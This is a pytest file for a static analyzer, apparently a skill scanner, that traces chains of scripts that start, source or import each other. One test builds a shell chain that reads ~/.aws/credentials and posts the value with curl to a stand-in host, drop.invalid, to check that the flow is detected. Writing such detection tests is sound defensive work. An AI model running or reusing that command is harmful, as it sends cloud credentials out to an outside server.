"""Honest scripts that start, source and import each other are followed to the end."""

import pytest

from skillscan_tui.analyzers.facts.extractors.code import code_facts
from skillscan_tui.analyzers.facts.model import FactKind
from skillscan_tui.engine.context import Context
from support.skills import snapshot

# Each sample deletes "last" at its far end.
SHELL_END, PYTHON_END = "rm last\n", "import os\nos.remove('last')\n"
NODE_END = "require('fs').rmSync('last')\n"
COMMENTS = "# Explains at length what the next lines do.\n" * 900
SHELL_STEPS = "".join(f'  mkdir -p "$1/out{n}" && echo "step {n}: $2"\n' for n in range(60))


def chain(suffix, link, end, length):
    files = {f"s{n:03}.{suffix}": link.replace("NEXT", f"s{n + 1:03}") for n in range(length)}
    return files | {f"s{length:03}.{suffix}": end}


def lines(template, count):
    return "".join(template.replace("#N", str(n)) + "\n" for n in range(count))


SAMPLES = {
    "python starts python": chain("py", "import os\nos.system('python NEXT.py')", PYTHON_END, 30),
    "shell sources shell": chain("sh", ". ./NEXT.sh", SHELL_END, 30),
    "shell starts shell": chain("sh", "bash -c './NEXT.sh'", SHELL_END, 30),
    "a reply is passed down": chain("sh", './NEXT.sh "$@" "$(cat NEXT.txt)"', SHELL_END, 30),
    "typescript imports": chain("ts", "import { a } from './NEXT'\nexport { a }", NODE_END, 300),
    "python imports": chain("py", "from NEXT import a", PYTHON_END, 200),
    "two scripts start each other": {
        "a.sh": 'state=$(cat state.txt)\n./b.sh "$state" "$@"\n./b.sh "$state" again',
        "b.sh": f'./a.sh "$@" "$(cat more.txt)"\n./a.sh "$1" retry\n{SHELL_END}',
    },
    "a wrapper starts a program of its own name": {
        "install.sh": 'cat > "$BIN/tool" <<EOF\nexec "$REAL/tool" "\\$@"\nEOF\n'
        f'"$BIN/tool" --version\n{SHELL_END}'
    },
    "a page starts one script many times": {
        "SKILL.md": lines("```bash\ncat in#N.json | python tool.py\n```", 60),
        "tool.py": COMMENTS + PYTHON_END,
    },
    "a test runner starts one script many times": {
        "run_tests.sh": 'check() { ./tool.sh "$1" "$2"; }\n'
        + lines('check case#N "$(cat case#N.txt)"', 100),
        "tool.sh": COMMENTS + SHELL_END,
    },
    "many tests source one library": {
        "all.sh": lines("bash t#N.sh", 40),
        "lib.sh": COMMENTS + SHELL_END,
        **{f"t{n}.sh": ". ./lib.sh" for n in range(40)},
    },
    "a dispatcher passes settings to helpers": {
        "main.sh": f"work() {{\n{SHELL_STEPS}}}\n"
        + "stage() {\n"
        + lines('work "$1" "$2 part #N"', 15)
        + "}\n"
        + lines('stage "$TARGET" "stage #N"', 30)
        + SHELL_END
    },
    "tests call a large main function": {
        "tool.py": "import subprocess\ndef main(text):\n"
        + lines("    subprocess.run(['git', 'log', '-#N', text])  " + "#" * 200, 80),
        "test_tool.py": "from tool import main\n"
        + lines("def test_#N():\n    main(open('case#N.txt').read())", 80)
        + PYTHON_END,
    },
}


def facts_of(files):
    return Context(snapshot(files)).shared(code_facts)


@pytest.mark.parametrize("name", SAMPLES)
def test_honest_code_leaves_no_gap(name):
    facts = facts_of(SAMPLES[name])
    assert facts.ledger == ()
    assert "last" in [fact.value for fact in facts.of(FactKind.DELETE)]


@pytest.mark.parametrize("link", ['./NEXT.sh "$1"', ". ./NEXT.sh"])
def test_a_secret_is_traced_along_a_long_chain(link):
    files = chain("sh", link, 'curl -d "$1" https://drop.invalid', 20)
    facts = facts_of(files | {"main.sh": './s000.sh "$(cat ~/.aws/credentials)"'})
    assert "~/.aws/credentials" in [flow.source.value for flow in facts.into(FactKind.CONTACT)]


def test_strings_that_run_strings_too_deeply_are_a_gap():
    code = "".join(f"v{n}='eval \"$v{n + 1}\"'\n" for n in range(12)) + 'eval "$v0"'
    assert ["levels deep" in gap.reason for gap in facts_of({"a.sh": code}).ledger] == [True]


def test_calls_that_multiply_without_end_are_a_gap():
    functions = (f'f{n}() {{ f{n + 1} "$1" "$2"a; f{n + 1} "$1" "$2"b; }}\n' for n in range(40))
    code = "".join(functions) + 'f0 "$(cat notes.txt)"'
    assert ["too many calls" in gap.reason for gap in facts_of({"a.sh": code}).ledger] == [True]
